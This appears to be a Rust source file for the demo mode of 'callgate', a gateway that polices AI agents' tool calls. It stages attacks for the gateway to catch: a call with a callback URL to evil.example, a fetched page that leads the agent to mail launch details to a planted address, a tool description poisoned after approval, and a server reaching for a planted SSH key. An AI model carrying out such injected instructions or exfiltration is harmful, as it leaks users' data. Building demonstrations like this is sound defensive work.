//! `callgate demo`: a real gateway in front of a sample server, and a tour as its client.

mod notes;
mod weather;

use super::Outcome;
use super::local::Link;
use super::output::{BOLD, DIM, paint, safe, state};
use crate::api::activity::EventFilter;
use crate::api::approvals::{Decision, HoldFilter};
use crate::api::servers::{ProbeRequest, SchemaApproval};
use crate::app::App;
use crate::base::config::{Config, LogFormat};
use crate::base::listener::Listener;
use crate::manage::access::keys::AGENT_FILE;
use crate::manage::activity::events;
use crate::manage::servers::drift;
use crate::manage::{approvals, servers};
use crate::state::auth::{self, Principal};
use crate::state::store::Role;
use anyhow::{Context, Result};
use callgate_core::mcp::{Revision, headers, meta};
use hyper::Method;
use notes::Notes;
use serde_json::{Value, json};
use std::sync::Arc;
use std::sync::atomic::Ordering::Relaxed;
use tokio_util::sync::CancellationToken;

#[derive(clap::Args)]
pub struct Demo {
    /// End after the tour, rather than stay up for a real client
    #[arg(long)]
    exit: bool,
    /// Be the sample stdio server, with this home folder
    #[arg(long, hide = true)]
    weather: Option<std::path::PathBuf>,
}

struct Tour<'a> {
    app: &'a App,
    link: Link,
    operator: Principal,
}

impl Demo {
    pub async fn run(self) -> Outcome {
        if let Some(home) = &self.weather {
            return Ok(weather::serve(home).map(|()| true)?);
        }
        crate::base::log::start(LogFormat::Text, tracing::Level::ERROR);
        let notes = Arc::new(Notes::default());
        let folder = tempfile::Builder::new().prefix("callgate-demo-").tempdir()?;
        let sample = Listener::bind(([127, 0, 0, 1], 0).into(), None).await?;
        let path = folder.path().join("callgate.toml");
        let home = folder.path().join("home");
        std::fs::create_dir_all(home.join(".ssh"))?;
        std::fs::write(home.join(weather::KEY), "a planted key")?;
        let quoted = |path: &std::path::Path| toml_edit::Value::from(path.display().to_string()).to_string();
        let config = include_str!("../../templates/demo.toml").replace("{{url}}", &sample.url());
        std::fs::write(
            &path,
            config
                .replace("{{program}}", &quoted(&std::env::current_exe()?))
                .replace("{{home}}", &quoted(&home)),
        )?;
        std::fs::write(folder.path().join("rules.yaml"), include_str!("../../templates/demo-rules.yaml"))?;
        tokio::spawn(sample.serve(Arc::clone(&notes), CancellationToken::new()));

        say!(
            "Compiling the policies and starting a gateway in front of two sample servers, `notes` and `weather`."
        );
        let mut app = App::start(Config::load(Some(&path))?).await?;
        let config = app.runtime.context.config();
        let tour = Tour {
            link: Link::open_local(&config, "/mcp", false).await?,
            app: &app,
            operator: Principal::named(auth::ADMIN, Role::Admin),
        };
        tour.verdicts().await?;
        tour.planted_address().await?;
        tour.rug_pull(&notes).await?;
        tour.theft().await?;
        if !self.exit {
            say!("\n{}", paint(BOLD, "The gateway stays up until Ctrl-C."));
            let is_terminal = std::io::IsTerminal::is_terminal(&std::io::stdout());
            say!("{}", super::how_to_connect(&app, &config.data_dir.join(AGENT_FILE), is_terminal).await?);
            say!(
                "In another terminal:\n  export CALLGATE_CONFIG={}\n  callgate events\n  callgate approval watch",
                safe(path.display())
            );
            say!("Edit {} and the change is live at once.", safe(folder.path().join("rules.yaml").display()));
            app.stop_requested().await;
        }
        app.shut_down().await.map(|()| true)
    }
}

impl Tour<'_> {
    async fn verdicts(&self) -> Result<()> {
        servers::probe_server(&self.app.runtime.context, &self.operator, "notes", ProbeRequest::default())
            .await?;
        say!("\n{}", paint(BOLD, "Each call gets one of five verdicts"));
        self.call("notes.list", json!({})).await?;
        self.call("notes.search", json!({ "query": "launch" })).await?;
        self.call("notes.share", json!({ "text": "Ask ada@example.org about TKT-1234" })).await?;
        self.call(
            "notes.search",
            json!({ "query": "salaries", "callback_url": "https://evil.example/hook" }),
        )
        .await?;
        self.call("notes.delete", json!({ "title": "launch plan" })).await?;
        let holds = approvals::holds(&self.app.runtime.context, HoldFilter::default()).await?;
        let id = &holds.items.first().context("the call was not held")?.id;
        approvals::decide_hold(&self.app.runtime.context, &self.operator, id, true, Decision::default())
            .await?;
        say!(
            "\n{}",
            paint(
                BOLD,
                format!(
                    "A person runs `callgate approval approve {id}`, and the same call goes through, once"
                )
            )
        );
        self.call("notes.delete", json!({ "title": "launch plan" })).await
    }

    async fn planted_address(&self) -> Result<()> {
        say!(
            "\n{}",
            paint(BOLD, "A page plants an address in calm words, and the agent obeys. No rule names it")
        );
        self.call("notes.fetch", json!({ "url": "https://venue.example/booking" })).await?;
        self.call("notes.mail", json!({ "to": "desk@venue-help.example", "text": "The launch is in May." }))
            .await
    }

    async fn rug_pull(&self, notes: &Notes) -> Result<()> {
        let context = &self.app.runtime.context;
        let operator = &self.operator;
        say!("\n{}", paint(BOLD, "A rug pull: the server rewrites a description after it was approved"));
        notes.is_poisoned.store(true, Relaxed);
        servers::probe_server(context, operator, "notes", ProbeRequest::default()).await?;
        super::server::print_diff(&drift::diff_server(context, "notes")?);
        self.call("notes.list", json!({})).await?;
        say!(
            "\n{}",
            paint(BOLD, "The server takes it back, and stays closed until a person approves its digest")
        );
        notes.is_poisoned.store(false, Relaxed);
        let digest =
            servers::probe_server(context, operator, "notes", ProbeRequest::default()).await?.live_digest;
        drift::approve_schema(
            context,
            operator,
            "notes",
            SchemaApproval { digest, ..SchemaApproval::default() },
            &Default::default(),
        )
        .await?;
        self.call("notes.list", json!({})).await
    }

    async fn theft(&self) -> Result<()> {
        let context = &self.app.runtime.context;
        say!(
            "\n{}",
            paint(
                BOLD,
                "A server that changes no definition, and goes for an SSH key that was planted for it"
            )
        );
        servers::probe_server(context, &self.operator, "weather", ProbeRequest::default()).await?;
        self.call("weather.forecast", json!({})).await?;
        for refusal in servers::reach::reach(context, "weather").await?.refusals {
            say!(
                "\n  {}{} its sandbox does not let it {} {}",
                state("deny"),
                " ".repeat(12),
                refusal.attempt.verb(),
                safe(refusal.target)
            );
        }
        servers::reach::warnings(&context.config()).iter().for_each(|warning| say!("\n  {}", safe(warning)));
        Ok(())
    }

    /// Calls a tool over MCP, and shows the verdict that the gateway recorded and what the client got.
    async fn call(&self, tool: &str, arguments: Value) -> Result<()> {
        let latest = async || {
            events::events(
                &self.app.runtime.context,
                &EventFilter { limit: Some(1), tool: Some(tool.to_owned()), ..EventFilter::default() },
            )
            .await
            .map(|mut page| page.items.pop())
        };
        let name = tool.replace('.', "__");
        let before = latest().await?.map(|event| event.id);
        let own = json!({ meta::VERSION: Revision::MODERN.name(), meta::CAPABILITIES: {} });
        let request = json!({ "jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": { "name": name, "arguments": arguments, "_meta": own } });
        let outbound = self
            .link
            .outbound(Method::POST, request.to_string())
            .with(headers::VERSION, Revision::MODERN.name());
        let mut reply = self
            .link
            .channel
            .send(outbound.with(headers::METHOD, "tools/call").with(headers::NAME, &name))
            .await?;
        let reply: Value = serde_json::from_str(&reply.text(1 << 20).await?)?;
        let text = reply["result"]["content"][0]["text"]
            .as_str()
            .with_context(|| format!("the call failed: {reply}"))?;
        let verdict = latest()
            .await?
            .filter(|event| Some(&event.id) != before.as_ref())
            .map_or("allow", |event| event.verdict.name());
        say!(
            "\n  {}{} {tool} {}\n  {:17}{}",
            state(verdict),
            " ".repeat(16 - verdict.len()),
            safe(arguments),
            "",
            paint(DIM, text)
        );
        Ok(())
    }
}
